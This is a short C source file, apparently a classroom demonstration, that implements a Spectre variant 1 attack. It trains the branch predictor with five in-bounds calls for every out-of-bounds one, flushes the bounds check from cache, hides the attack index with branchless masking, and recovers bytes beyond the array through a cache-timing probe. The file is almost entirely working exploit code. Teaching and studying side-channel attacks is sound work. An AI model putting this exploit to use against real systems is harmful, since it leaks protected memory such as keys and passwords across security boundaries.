/* Spectre v1, with five calls in bounds to each one beyond, and a mixed scan of close lines. */
#define STRIDE 512
#include "classroom.h"

struct {
    unsigned length;
    uint8_t items[16] __attribute__((aligned(128)));
} table = {16, {1, 2, 3, 4, 5, 6, 7, 8, 9, 10, 11, 12, 13, 14, 15, 16}};

APART void look_up(size_t index) {
    if (index < table.length) {
        BARRIER();
        sink &= probe[table.items[index] * STRIDE];
    }
}

static void one_round(size_t offset) {
    static size_t rounds;
    const size_t allowed = rounds++ % 16;
    const size_t beyond = (uintptr_t)&planted[offset] - (uintptr_t)table.items;
    flush_probe();
    for (int call = 1; call <= 30; ++call) {
        _mm_clflush(&table.length);
        dawdle();
        /* A branch here would tell the predictor which call this is. */
        const size_t attacks = (size_t)((int64_t)(call % 6 - 1) >> 63);
        look_up((beyond & attacks) | (allowed & ~attacks));
    }
    scan(181);
}

int main(int argc, char** argv) { return demonstrate(argc, argv, one_round); }
